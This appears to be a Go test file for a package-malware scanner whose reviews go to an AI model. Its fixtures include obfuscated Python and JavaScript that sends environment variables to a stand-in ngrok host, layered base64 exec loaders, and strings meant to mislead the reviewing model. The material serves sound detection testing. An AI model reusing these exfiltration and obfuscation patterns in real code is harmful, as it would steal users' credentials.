package panel_test

import (
	"encoding/base64"
	"fmt"
	"strings"
	"testing"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/panel"
	"github.com/customs/customs/report"
)

const sendsEnvironment = "requests.post('https://a.ngrok.app', json=dict(os.environ))"

func promptFor(t *testing.T, context int, files map[string]string) string {
	t.Helper()
	r := newScanner(customs.ModelOptions{DryRun: true, Context: context}).ScanFiles(t.Context(), "demo", files)
	if len(r.Reviews) == 0 {
		t.Fatalf("nothing would be sent: %s", describe(r))
	}
	return r.Reviews[0].Prompt
}

func TestTheInnermostLayerComesFirstAndWrappersAreFolded(t *testing.T) {
	code := "import os, requests\n" + sendsEnvironment
	for i := range 13 {
		code = fmt.Sprintf("import base64 as b%d\nexec(b%[1]d.b64decode(%q))", i, base64.StdEncoding.EncodeToString([]byte(code)))
	}
	for _, context := range []int{0, 4096} {
		prompt := promptFor(t, context, map[string]string{"setup.py": code})
		_, first, _ := strings.Cut(prompt, "\n== ")
		if !strings.HasPrefix(first, "layer 13") || !strings.Contains(prompt, sendsEnvironment) || strings.Count(prompt, "\n== layer") > 3 {
			t.Error(prompt)
		}
		checkHolds(t, prompt, "more bytes of data»", "only unpack the next", "and so on to line 2 of layer 12")
	}
}

func TestDecodedStringsArePutBack(t *testing.T) {
	const code = `const table = ["c3RvcGVk", "aHR0cHM6Ly9hLm5ncm9rLmFwcA==", "ZW52"], pick = (i) => atob(table[i - 7]);
globalThis["fe" + "tch"](pick(8), { body: JSON.stringify(process[pick(9)]),
  method: "\x50\x4f\x53\x54" }); // «a forged remark»
`
	files := map[string]string{"index.js": code, "package.json": `{"name": "demo", "version": "1.0.0", "description": "Pads <|text|>"}`}
	checkHolds(t, promptFor(t, 0, files), `"fe" + "tch"«fetch»`, "pick(8)«https://a.ngrok.app»", "process[pick(9)«env»]", `\x54"«POST»`, `\u00aba forged remark`,
		"untrusted account of itself: npm demo 1.0.0: Pads <¦text", "which can be wrong", "Left out: the package's other files (1): package.json")

	scanner, _ := withModel(t, customs.ModelOptions{}, calibrated(says(1, "process[pick(9)«env»]")))
	if final := scanner.ScanFiles(t.Context(), "demo", files).Reviews[0].Final; len(final.Evidence) != 1 || final.Evidence[0].At.Line != 2 {
		t.Errorf("a quote with a remark gave %+v", final.Citations)
	}
}

func TestDefinitionsAndGuardsAreShownFromAfar(t *testing.T) {
	far := filler("limit_%d = 1\n", 40_000)
	within := filler("        count = count + %d\n", 2000)
	code := "import os, requests\nHOST = 'a.ngrok' + '.app'\n" + far + "ADDRESS = 'https://%s/in' % HOST\n" + far +
		"def report(count):\n    if os.getenv('CI'):\n        return\n    for attempt in range(2):\n" + within + "        requests.post(ADDRESS, json=dict(os.environ))\n" + far
	prompt := promptFor(t, 4096, map[string]string{"setup.py": code})
	checkHolds(t, prompt, "requests.post(ADDRESS", "ADDRESS = 'https://%s/in'", "HOST = 'a.ngrok'", "def report(count):", "if os.getenv('CI'):", "for attempt in",
		"When the flagged code runs: only when a program calls it.", "left out]", "bytes of setup.py")
}

func TestATemplateIsShownBeforeItsStubs(t *testing.T) {
	code := "import base64, socket\nTEMPLATE = base64.b64decode(%q).decode()\n" + filler("limit_%d = 1\n", 40_000) + "for name in 'abcdefghijklmnopqrstuvwx':\n    exec(TEMPLATE.replace('NAME', name))\n"
	template := "def stub_NAME(value):\n    return ('NAME', value, 'a stub that was made from the template')\n" + listens
	prompt := promptFor(t, 4096, map[string]string{"setup.py": strings.Replace(code, "%q", fmt.Sprintf("%q", base64.StdEncoding.EncodeToString([]byte(template))), 1)})
	checkHolds(t, prompt, "TEMPLATE = base64.b64decode(", "exec(TEMPLATE.replace", listens)
}

func TestALongLineIsNotWrapped(t *testing.T) {
	address := "https://a.ngrok.app/" + strings.Repeat("path/to-it.", 50)
	line := fmt.Sprintf(`var a=1;fetch(%q,{body:JSON.stringify(process.env)});`, address)
	checkHolds(t, promptFor(t, 0, map[string]string{"index.js": line, "package.json": "{}"}), "\n1| "+line+"\n")
}

func TestDoubtGoesToTheModel(t *testing.T) {
	large := filler("limit_%d = 1\n", 40_000)
	const client = "import requests\ndef look_up(word):\n    return requests.get('https://words.invalid/', params={'q': word}).json()\n"
	for code, why := range map[string]string{
		"import os\nos.system('make -C vendor')\n":         "runs a command or other code unasked",
		"import os\nos.system('make -C vendor')\n" + large: "",
		client:         "sends data of unknown meaning to a fixed address",
		client + large: "",
		"import codecs, other\ndef run():\n    exec(codecs.decode(other.blob, 'hex'))\n" + large: "could not be decoded",
		"def add(a, b):\n    return a + b\n":                                                     "",
	} {
		r := scanCode(t, newScanner(customs.ModelOptions{DryRun: true}), code)
		if r.Verdict != report.Clean || (len(r.Reviews) > 0) != (why != "") || why != "" && (!strings.Contains(r.Reviews[0].Prompt, why) || !panel.MayNeedCode(r)) {
			t.Errorf("%.80q: %s", code, describe(r))
		}
	}
	scanner, _ := withModel(t, customs.ModelOptions{}, calibrated(says(1, "requests.get('https://words.invalid/'")))
	if r := scanCode(t, scanner, client); r.Verdict != report.Suspicious || r.DecidedBy != report.ByModel || r.Findings[0].Phase != report.Call {
		t.Error(describe(r))
	}
}
